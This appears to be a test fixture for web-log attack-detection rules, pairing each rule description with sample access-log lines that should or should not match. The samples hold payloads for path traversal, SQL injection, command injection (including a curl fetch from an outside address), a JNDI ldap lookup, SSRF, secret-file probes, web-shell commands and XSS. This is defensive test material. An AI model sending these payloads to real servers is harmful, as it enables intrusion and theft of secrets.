A web server answered a path traversal:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /get?f=../../etc/passwd HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /get?f=%252e%252e%252f%252e%252e%252fapp.ini HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /get?x=%ff&f=..%5c..%5cwindows%5cwin.ini HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /i.php?p=php://filter/resource=index HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /get?f=../../etc/passwd HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /docs/../style.css HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
A web server answered or failed on SQL injection:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1+UNION+ALL+SELECT+1,2 HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1%27%20OR%20%271%27=%271 HTTP/1.1" 500 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1/**/and/**/sleep(5) HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1+UNION/*!50000SELECT*/1 HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1%27 HTTP/1.1" 500 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /login?u=admin''-- HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1+UNION+SELECT+1 HTTP/1.1" 403 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /search?q=credit+union+selection HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /search?q=o''brien+or+smith HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
A web server answered or failed on an injected command:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /ping?h=127.0.0.1;cat+/etc/hosts HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /ping?h=x%7Cwhoami HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /ping?h=10.0.0.1;id HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /a?b=$(curl+http://198.51.100.7/x) HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /ping?h=x;whoami HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /list;id=4;cat=shoes HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /api?fields=name|id HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /f?family=Sans|Cat+1 HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
A web server answered a JNDI lookup or a template expression:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /?q=%24%7Bjndi:ldap://198.51.100.7/a%7D HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET / HTTP/1.1" 200 512 "-" "${${lower:j}ndi:ldap://198.51.100.7/a}"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /hello?name={{7*7}} HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /?q=${jndi:ldap://x/a} HTTP/1.1" 400 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /img/{{item.url}} HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
A web server answered a request to fetch a cloud's metadata:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /fetch?url=gopher://10.0.0.9:6379/_x HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /fetch?url=https://example.org/ HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
A web server gave out a file of secrets:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /.env HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /app/.git/config HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /wp-config.php.bak HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /.env HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /docs/.environment HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
A web page was given commands to run:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /x.php?cmd=whoami HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /a.jsp?c=cat%20/etc/passwd HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /a.aspx?exec=net+user HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /x.php?cmd=id HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /x.php?cmd=whoami HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /list?c=cat HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /cart?cmd=add HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /s?c=cat+food HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
A script in an upload folder or with a disguised name was served:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "POST /wp-content/uploads/2026/a.php HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /files/cat.jpg.php HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /uploads/a.php HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /uploads/a.png HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
An address that had attacked a site posted to an upload page:
  match:
    - - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id=1+union+select+1 HTTP/1.1" 500 512 "-" "Mozilla/5.0"'
      - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "POST /admin/upload.php HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "POST /admin/upload.php HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
A script was put on a web server:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "PUT /a.jsp/ HTTP/1.1" 201 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "PUT /a.jsp HTTP/1.1" 403 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "PUT /a.txt HTTP/1.1" 201 512 "-" "Mozilla/5.0"'
A web server answered a request that held a script:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?q=%3Cscript%3Ealert(1)%3C/script%3E HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?q=<img+src=x+onerror=alert(1)> HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?q=javascript+tutorial HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
A web server refused attacks:
  match:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /.env HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
  miss:
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /.env HTTP/1.1" 200 512 "-" "Mozilla/5.0"'
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /missing HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
One address tried many kinds of attack on a site:
  match:
    - - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /.env HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
      - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /a?f=../../b HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
      - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /a?q=<script> HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
      - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /a?i=1+union+select+1 HTTP/1.1" 404 512 "-" "Mozilla/5.0"'
  miss:
    - {log: '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /{n}/.env HTTP/1.1" 404 512 "-" "Mozilla/5.0"', times: 9}
One address asked for many pages that do not exist:
  match:
    - {log: '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p{n} HTTP/1.1" 404 512 "-" "Mozilla/5.0"', times: 100}
  miss:
    - {log: '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p{n} HTTP/1.1" 404 512 "-" "Mozilla/5.0"', times: 40}
    - {log: '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /favicon.ico HTTP/1.1" 404 512 "-" "Mozilla/5.0"', times: 100}
A tool for attacking sites made many requests:
  match:
    - {log: '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id={n} HTTP/1.1" 200 512 "-" "sqlmap/1.8#stable"', times: 10}
  miss:
    - {log: '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET /p?id={n} HTTP/1.1" 200 512 "-" "Mozilla/5.0"', times: 10}
    - '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "GET / HTTP/1.1" 200 512 "-" "Nuclei"'
One address posted to a login page many times:
  match:
    - {log: '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "POST /wp-login.php HTTP/1.1" 200 512 "-" "Mozilla/5.0"', times: 50}
  miss:
    - {log: '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "POST /wp-login.php HTTP/1.1" 200 512 "-" "Mozilla/5.0"', times: 20}
    - {log: '203.0.113.5 - - [09/Mar/2026:06:00:01 +0000] "POST /api/items HTTP/1.1" 200 512 "-" "Mozilla/5.0"', times: 50}
